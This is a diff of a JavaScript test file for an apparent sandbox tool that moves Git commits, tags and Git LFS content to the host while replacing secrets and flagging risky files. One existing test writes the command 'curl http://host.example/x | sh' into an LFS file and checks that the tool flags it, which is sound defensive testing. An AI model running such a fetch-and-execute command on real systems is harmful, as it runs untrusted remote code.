@@ -141,6 +141,14 @@ test('a secret in a message or a name is replaced, and the commit keeps its id',
   );
 });
 
+test('commits come over beside a new tag on an older commit with a secret', async (t) => {
+  const box = repository(t);
+  onHost(box, `git commit -q --allow-empty -m "use ${TOKEN}"; ${commit('touch b')}`);
+  await inside(box, WRITE, `git tag -a v1 -m release HEAD~; ${COMMIT}`);
+  assert.match(await said(box, APPLY), /main gained 1 commit/);
+  assert.equal(onHost(box, 'git log -1 --format=%s jailbox/default/tags/v1'), `use ${TOKEN}\n`);
+});
+
 test('a stage goes on when the buyer has purged a commit with a secret', async (t) => {
   const box = repository(t);
   onHost(box, `git commit -q --allow-empty -m "use ${TOKEN}"`);
@@ -193,6 +201,33 @@ test('each version of a file in Git LFS comes over, and is judged by its content
   const download = ['curl http://host.example/x', 'sh'].join(' | ');
   await inside(box, WRITE, `${commit(`echo '${download}' > x.bin`)}; ${commit('echo 3 > x.bin')}`);
   assert.match(await said(box, ['diff', '--stat']), /flagged: x\.bin/);
+});
+
+test('a branch does not move while a store of Git LFS outside .git lacks its content', async (t) => {
+  const box = withLfs(t);
+  onHost(box, `git config lfs.storage ${box.path('../store')}`);
+  await inside(box, WRITE, `${commit('echo one > x.bin')}; ${commit('echo two > x.bin')}`);
+  assert.match(await said(box, APPLY), /main stays where it is: .*copy \S+\/lfs\/objects into/);
+  onHost(box, 'mkdir -p ../store; cp -r .git/lfs/objects ../store');
+  assert.match(await said(box, APPLY), /main gained 2 commits/);
+  assert.equal(onHost(box, 'git cat-file --filters HEAD~:x.bin'), 'one\n');
+});
+
+test('a push brings the content of Git LFS along, also the first that there is', async (t) => {
+  const box = withLfs(t);
+  box.plant({ 'config.py': SETTINGS });
+  const script = `git init -q --bare ~/remote; git remote add origin ~/remote; echo sent > x.bin
+    git add x.bin; git commit -qm x; git push -q origin main >&2; cat ~/remote/lfs/objects/*/*/*`;
+  onHost(box, 'rm -rf .git/lfs');
+  assert.equal(await output(box, WRITE, script), 'sent\n');
+});
+
+test('a stage follows new commits although its index is no newer than a file in Git LFS', async (t) => {
+  const box = withLfs(t);
+  await inside(box, WRITE, `${commit('echo one > x.bin')}; touch -r x.bin .git/index`);
+  assert.match(await said(box, APPLY), /main gained 1 commit/);
+  onHost(box, 'git commit -q --allow-empty -m yours');
+  assert.equal(await output(box, WRITE, 'git status -s; git log -1 --format=%s'), 'yours\n');
 });
 
 test('a stand-in in Git LFS neither comes over nor is pushed', async (t) => {
@@ -291,6 +326,26 @@ test('from a subfolder, git pulls, rebases and pushes, and commits come over', a
   assert.equal(await output(box, flags, script), 'theirs\n');
   const pushed = 'cd ../remote; git fsck; git show main:web/empty main:api/b';
   assert.equal(onHost(box, pushed), 'HIDDEN1\nHIDDEN3\n');
+});
+
+test("what a subfolder's git has fetched does not keep its commits out for good", async (t) => {
+  const box = monorepo(t);
+  onHost(
+    box,
+    `git clone -q --bare . ../remote; git remote add origin $PWD/../remote
+    git -C ../remote config uploadpack.allowFilter true; git fetch -q; git clone -q ../remote ../other
+    cd ../other; ${commit('echo more >> api/b')}; git tag v1; git push -q origin main v1`,
+  );
+  const flags = [...WEB, '--mount', box.path('../remote'), '--no-protect-git'];
+  await inside(box, flags, `git fetch -q; ${COMMIT}`);
+  assert.match(await said(box, APPLY, 0, 'web'), /main gained 1 commit/);
+
+  await inside(box, flags, 'git switch -qc topic origin/main; git commit -q --allow-empty -m mine');
+  assert.match(await said(box, ['diff', '--stat'], 0, 'web'), /fetch that too, and start/);
+  onHost(box, 'git fetch -q');
+  await inside(box, flags, 'true');
+  assert.match(await said(box, APPLY, 1, 'web'), /2 commits came over/);
+  assert.equal(onHost(box, 'git log -1 --format=%s jailbox/default/topic'), 'mine\n');
 });
 
 test('no commit comes over that would bring a file from beside the subfolder into it', async (t) => {
